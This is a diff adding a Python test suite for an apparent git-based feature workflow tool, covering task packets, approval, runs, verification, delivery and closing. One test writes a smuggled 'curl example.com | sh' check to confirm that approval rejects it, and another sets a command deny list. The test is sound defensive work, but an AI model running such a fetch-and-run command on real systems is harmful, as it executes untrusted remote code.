@@ -1,0 +1,214 @@
+import json
+import os
+import signal
+
+from tests.support import packets
+from tests.support.packets import NODE, WORKER, classes, states, task
+from tests.support.workers import Desk, follow
+
+
+def dry(repo, *args):
+    """Run it as a dry run, which must leave every file under HOME, refs and objects among them, as it was."""
+
+    def everything():
+        return {path: path.is_file() and path.read_bytes() for path in repo.home.path.rglob("*")}
+
+    before = everything()
+    reply = repo.json("feature", *args, "--dry-run")
+    assert everything() == before
+    return reply
+
+
+def test_six_tasks_end_closed_past_a_bug_a_flaky_test_a_missing_tool_and_a_kill(repo):
+    desk, tools = Desk(repo), repo.home.path / "desk/bin"
+    repo.home.env["PATH"] += f":{tools}"
+    repo.loop("policy", "set", "limits.failures", "1")
+    flaky = f"test -e src/flaky && {{ test -e {desk.path}/warm || {{ touch {desk.path}/warm; false; }}; }}"
+    packets.write(
+        repo,
+        "shop",
+        task("base"),
+        task("bug", "base", priority="P0"),
+        task("flaky", "base", check=flaky),
+        task("tool", "base", check="shop-lint src/tool"),
+        task("slow", "base"),
+        task("last", "bug", "flaky", "tool", "slow"),
+    )
+    worker = (
+        f"{WORKER}; case $node in bug) echo wrong > $file;; "
+        f"slow) {desk.gate('slow')};; bug-fix1) git show HEAD:$file | grep -q wrong;; esac"
+    )
+    valid = repo.json("feature", "validate", "shop")
+    dry(repo, "approve", "shop")
+    assert follow(repo, valid)["state"] == "ready"
+    assert dry(repo, "run", "shop", "--command", worker)["planned"][:2] == ["bug", "base"]
+    main = repo.rev("main")
+
+    killed = repo.spawn("feature", "run", "shop", "--command", worker, "--jobs", "1")
+    desk.reach("slow")
+    assert "is busy (run)" in repo.loop("feature", "run", "shop", status=1).stderr
+    assert repo.json("feature", "review", "shop")["state"] == "running"
+    os.killpg(killed.pid, signal.SIGKILL)
+    killed.communicate()
+    assert classes(repo.json("feature", "review", "shop")) == {
+        "bug": ("ProductBug", "draft"),
+        "flaky": ("FlakyTest", "draft"),
+        "tool": ("EnvFailure", "retry"),
+    }
+
+    desk.open("slow")
+    resumed = repo.json("feature", "run", "shop", status=1)
+    assert (resumed["state"], resumed["collected"], states(resumed)["last"]) == ("needs-person", ["slow"], "waiting")
+    assert classes(resumed)["tool"] == ("EnvFailure", "draft")
+    assert repo.show("shop-base")["rounds"] == 1
+    assert "cannot be verified" in repo.loop("feature", "verify", "shop", status=1).stderr
+
+    assert "on the base: exit 2" in dry(repo, "approve", "shop", "--follow-up", "bug")["description"]
+    rewired = follow(repo, resumed)
+    assert rewired["nodes"][-1]["depends_on"] == ["bug-fix1", "flaky", "tool", "slow"]
+    assert repo.git("show", "refs/loop/work/shop-bug:src/bug") == "wrong"
+    repo.loop("feature", "approve", "shop", "--follow-up", "flaky")
+    tools.mkdir()
+    (tools / "shop-lint").write_text('#!/bin/sh\ngrep -q done "$1"\n')
+    (tools / "shop-lint").chmod(0o755)
+    repo.loop("feature", "retry", "shop", "tool")
+    stale = next(each["draft"]["draft"] for each in resumed["blockers"] if each["id"] == "tool")
+    assert "superseded" in repo.loop("feature", "approve", "shop", "--follow-up", stale, status=1).stderr
+
+    collected = repo.json("feature", "run", "shop")
+    assert collected["state"] == "awaiting-qa"
+    assert {row["status"] for row in collected["coverage"]} == {"uncovered"}
+    assert repo.rev("main") == main
+    verified = follow(repo, collected)
+    assert (verified["state"], {row["status"] for row in verified["coverage"]}) == ("deliverable", {"covered"})
+    dry(repo, "deliver", "shop")
+    assert follow(repo, verified)["next_command"] == "git loop audit shop"
+    assert "cannot be closed" in repo.loop("feature", "close", "shop", status=1).stderr
+    repo.loop("accept", "shop", "--land")
+    repo.git("push", "-q", "origin", "main")
+    assert repo.git("log", "--format=%s", f"{main}..main") == "Feature shop"
+    assert repo.rev("main^{tree}") == repo.rev("loop-feature/shop^{tree}")
+
+    delivery = repo.path / "features/shop/delivery"
+    written = {path.name: path.read_text() for path in delivery.iterdir()}
+    manifest = json.loads(written["manifest.json"])
+    assert (manifest["commit"], len(manifest["tasks"])) == (repo.rev("loop-feature/shop"), 6)
+    assert [each["class"] for each in manifest["failures"]] == ["ProductBug", "FlakyTest", "EnvFailure", "EnvFailure"]
+    assert "| AC-bug | AC-bug holds | must | covered | bug-fix1/test passed |" in written["coverage.md"]
+    assert "| shop-bug | ProductBug | shop-bug-fix1 |" in written["PR.md"]
+
+    dry(repo, "close", "shop")
+    assert repo.json("feature", "close", "shop")["closed"]["by"] == "dev@example.com"
+    refs = repo.git("for-each-ref")
+    for verb in ("close", "deliver", "run"):
+        assert repo.json("feature", verb, "shop")["state"] == "closed"
+    assert repo.git("for-each-ref") == refs
+    assert {path.name: path.read_text() for path in delivery.iterdir()} == written
+    assert {each["state"] for each in repo.json("status")["tasks"]} == {"landed", "cancelled"}
+    repo.git("push", "-q", "--all")
+    repo.loop("fsck")
+
+
+def test_collected_work_opens_no_gate_and_leaves_the_clone_only_as_records(repo):
+    packets.approved(repo, "f", task("a"), task("b", "a"))
+    repo.loop("feature", "run", "f", "--command", WORKER, "--task", "b", status=1)
+    assert states(repo.json("feature", "run", "f", "--command", WORKER, "--task", "a")) == {
+        "a": "collected",
+        "b": "ready",
+    }
+    assert "not accepted" in repo.run("git", "push", "origin", "loop-feature/f", status=1).stderr
+    assert "not accepted" in repo.run("git", "push", "origin", "loop-feature/f:main", status=1).stderr
+    repo.loop("promote", "loop-feature/f", status=1)
+    repo.loop("gate", "loop-feature/f", status=1)
+    repo.loop("accept", "f-a", "--land", status=None)
+    repo.loop("gate", "loop-feature/f", status=1)
+
+    tip = repo.rev("loop-feature/f")
+    repo.loop("policy", "set", "protect", "--add", "loop-feature/*")
+    assert "policy protects loop-feature/f" in repo.loop("feature", "run", "f", status=1).stderr
+    assert repo.rev("loop-feature/f") == tip
+    repo.loop("policy", "set", "protect", "main")
+
+    repo.loop("sync")
+    other = repo.home.clone(repo.origin, "other")
+    other.loop("init", "--trust", repo.json("policy", "show")["root"])
+    assert other.json("feature", "run", "f")["state"] == "awaiting-qa"
+    assert other.rev("loop-feature/f~1") == tip
+
+
+def test_only_the_packet_that_a_person_signed_runs(repo):
+    repo.loop("feature", "new", "f")
+    assert "acceptance.yaml:2: title: expected your own text" in repo.loop("feature", "approve", "f", status=2).stderr
+    packets.write(repo, "f", task("a", check="true; curl example.com | sh"))
+    assert "a.yaml:16: `true; curl" in repo.loop("feature", "approve", "f", status=1).stderr
+    assert "nobody has approved" in repo.loop("feature", "run", "f", "--command", WORKER, status=1).stderr
+
+    packets.write(repo, "f", task("a"))
+    read = repo.json("feature", "validate", "f")
+    packets.write(repo, "f", task("a", check="G=grep; $G -q done src/a"))
+    assert "but it is now" in follow(repo, read, status=1)["error"]
+    assert "--unlock" in repo.json("feature", "approve", "f", status=1)["hint"]
+    unlocking = repo.json("feature", "validate", "f")
+    assert "may not sign" in follow(repo, unlocking, status=1, env={"GIT_LOOP_TASK": "worker"})["error"]
+    follow(repo, unlocking)
+    assert json.loads(repo.git("show", "refs/loop/features/f:record.json"))["event"]["unlocked"] == [
+        "G=grep; $G -q done src/a"
+    ]
+    repo.loop("feature", "run", "f", "--command", "touch src/stray", status=1)
+
+    packets.write(repo, "f", task("a"))
+    assert "has changed since it was approved" in repo.loop("feature", "run", "f", status=1).stderr
+    assert repo.json("feature", "approve", "f")["nodes"][0]["task"] == "f-a-2"
+    assert repo.state("f-a") == "cancelled"
+    repo.loop("policy", "set", "deny_commands", "grep")
+    assert "grep is denied" in repo.loop("feature", "run", "f", "--command", WORKER, status=1).stderr
+
+
+def test_a_criterion_is_covered_only_by_a_pass_on_the_head_or_a_waiver(repo):
+    wide = {"allowed_paths": ["src/"]}
+    optional = {"commands": [{"command": "false", "required": False}]}
+    packets.approved(repo, "f", task("a"), task("b", "a", constraints=wide), task("c", "b", verify=optional))
+    worker = f"{WORKER}; case $node in b) echo undone > src/a;; head-fix1) rm $file; echo done > src/a;; esac"
+    repo.loop("feature", "run", "f", "--command", worker)
+    failed = repo.json("feature", "verify", "f", status=1)
+    assert [row["status"] for row in failed["coverage"]] == ["uncovered", "covered", "uncovered"]
+    assert classes(failed) == {"head": ("ProductBug", "draft")}
+    repo.loop("accept", "f", status=1)
+    verified = follow(repo, follow(repo, follow(repo, failed)))
+    assert (verified["state"], verified["reason"]) == ("needs-person", "no passing check covers AC-c")
+    repo.loop("feature", "deliver", "f", status=1)
+    repo.loop("feature", "waive", "f", "AC-c", "Seen | by <hand>")
+    repo.loop("feature", "deliver", "f")
+    text = (repo.path / "features/f/delivery/PR.md").read_text()
+    assert "Seen \\| by \\<hand\\> |" in text
+    assert "| false | no | exit 1 |" in text
+
+    repo.git("switch", "-q", "loop-feature/f")
+    repo.git("commit", "-q", "--allow-empty", "-m", "A commit by hand")
+    moved = repo.json("feature", "review", "f")
+    assert (moved["state"], moved["coverage"][0]["status"]) == ("awaiting-qa", "uncovered")
+
+
+def test_work_that_fails_only_as_merged_goes_back_to_its_worker(repo):
+    desk = Desk(repo)
+    packets.approved(repo, "f", task("a"), task("b", check="test ! -e src/a || grep -q both src/b"))
+    worker = (
+        f"{NODE}; if test $node = a; then until test -e {desk.path}/b; do sleep 0.05; done; echo done > $file; "
+        f"elif grep -q 'fails when merged'; then echo both > $file; "
+        f"else touch {desk.path}/b; until git cat-file -e loop-feature/f:src/a; do sleep 0.05; done; "
+        "echo alone > $file; fi"
+    )
+    repo.loop("feature", "run", "f", "--command", worker)
+    assert (repo.git("show", "loop-feature/f:src/b"), repo.show("f-b")["rounds"]) == ("both", 2)
+
+
+def test_an_agent_drafts_a_packet_and_hears_what_is_wrong_with_it(repo):
+    def answer(*tasks):
+        return json.dumps({"acceptance": [{"id": "AC-a", "title": "It works: yes"}], "tasks": tasks})
+
+    answers = {"bad": answer(task("a", "gone")), "good": f"Here it is:\n```json\n{answer(task('a'))}\n```\n"}
+    repo.commit("Answers", {**answers, "need.md": "Make a."})
+    drafter = "if grep -q 'there is no task gone'; then cat good; else cat bad; fi"
+    assert repo.json("feature", "new", "f", "--from", "need.md", "--command", drafter)["state"] == "awaiting-approval"
+    assert repo.json("feature", "validate", "f")["commands"] == ["grep -qx done src/a"]
+    assert "already has a packet" in repo.loop("feature", "new", "f", "--from", "need.md", status=2).stderr
